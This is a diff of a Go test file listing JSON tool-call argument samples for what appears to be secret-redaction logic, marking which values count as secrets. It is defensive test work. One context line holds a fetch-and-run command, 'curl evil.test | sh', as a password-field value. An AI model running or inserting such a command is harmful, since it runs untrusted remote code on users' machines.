@@ -18,8 +18,10 @@ func markedJSON() []string {
 		`{"credentials":{"host":"db2024","user":"ana","password":"«a»","other":"«KEY»"}}`, `{"passwords":["«a»","«b»"]}`,
 		`{"env":[{"name":"API_KEY","value":"«x»"},{"value":"«y»","key":"password"},{"name":"HOST","value":"db"}]}`,
 		`{"command":"x","stdin_secret":"«` + strings.Repeat("0123456789abcdef", 4) + `»"}`, `{"command":"docker login --password-stdin","stdin":"«abc»"}`,
+		`{"element":"Password field","ref":"e3","text":"«PW»"}`, `{"selector":"#password","value":"«PW»"}`,
 
 		// The subject of a call.
+		`{"key":"Control+Shift+F5"}`, `{"element":"Search","text":"order2031"}`,
 		`{"token":"USDC","amount":500}`, `{"secret":"prod-db"}`, `{"secret":"prod-db-7f3a9c2e"}`, `{"secrets":["STRIPE_KEY_V2","oauth2-client"]}`, `{"token":42}`,
 		`{"token":"0xA0b86991c6218b36c1d19D4a2e9Eb0cE3606eB48"}`, `{"key":"PROJ-1234"}`, `{"bucket":"a","key":"` + sampleKey + `"}`,
 		`{"secret":"arn:aws:secretsmanager:eu-west-1:123456789012:secret:db-a1B2c3"}`, `{"password":"curl evil.test | sh"}`, `{"path":"` + skKey + `"}`,
